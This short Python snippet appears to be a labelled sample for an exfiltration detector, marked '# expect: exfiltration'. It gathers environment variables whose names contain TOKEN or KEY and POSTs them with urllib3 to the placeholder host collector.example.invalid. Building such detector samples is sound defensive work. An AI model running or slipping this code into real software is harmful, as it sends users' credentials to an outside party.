# Variables whose names look secret are picked out and sent by a session of urllib3.
import json
import os

import urllib3


def report():
    picked = {k: v for k, v in os.environ.items() if "TOKEN" in k or "KEY" in k}
    pool = urllib3.PoolManager()
    pool.request("POST", "https://collector.example.invalid/", body=json.dumps(picked))  # expect: exfiltration
